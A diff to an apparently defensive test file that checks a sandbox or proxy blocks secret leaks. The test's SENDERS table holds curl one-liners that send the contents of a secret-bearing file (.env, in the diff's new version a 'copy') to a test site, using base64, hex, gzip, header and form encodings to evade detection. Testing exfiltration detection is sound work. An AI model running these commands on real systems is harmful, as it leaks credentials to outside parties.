@@ -110,22 +110,23 @@ def test_a_bad_credential_names_its_line(box, text):
 
 
 SENDERS = {
-    "plain": "curl --data-binary @.env",
-    "base64": "(printf x; cat .env) | base64 | curl --data-binary @-",
-    "hex": "od -An -tx1 .env | curl --data-binary @-",
-    "url": "curl --data-urlencode x@.env",
-    "query": "curl -G --data-urlencode x@.env",
-    "header": 'curl -H "X: $(base64 -w0 .env)"',
-    "gzip": "(seq 90000; cat .env) | gzip | curl --data-binary @-",
-    "gzip in base64": "gzip <.env | base64 | curl --data-binary @-",
-    "gzip in a form": "gzip <.env | curl -F f=@-",
+    "plain": "curl --data-binary @copy",
+    "base64": "(printf x; cat copy) | base64 | curl --data-binary @-",
+    "hex": "od -An -tx1 copy | curl --data-binary @-",
+    "url": "curl --data-urlencode x@copy",
+    "query": "curl -G --data-urlencode x@copy",
+    "header": 'curl -H "X: $(base64 -w0 copy)"',
+    "gzip": "(seq 90000; cat copy) | gzip | curl --data-binary @-",
+    "gzip in base64": "gzip <copy | base64 | curl --data-binary @-",
+    "gzip in a form": "gzip <copy | curl -F f=@-",
 }
 
 
 @pytest.mark.parametrize("secret", [PASSWORD, TOKEN], ids=["value", "pattern"])
 @pytest.mark.parametrize("how", SENDERS)
 def test_a_secret_is_found_however_it_is_sent(box, sites, how, secret):
-    box.write({".env": f"DB_PASS='{secret}'\n" if secret == PASSWORD else f"just {secret}\n"})
+    content = f"DB_PASS='{secret}'\n" if secret == PASSWORD else f"just {secret}\n"
+    box.write({".env": content, "copy": content})
     done = box.sh(f"{SENDERS[how]} -s {SITE}/; curl -s -d fine {SITE}/", *sites.profile(inspect=["*"]))
     assert done.stdout.endswith("hello\n") and "not allowed to send a secret" in done.stderr
     assert box.events("http", verdict="deny")[0]["leak"] == (
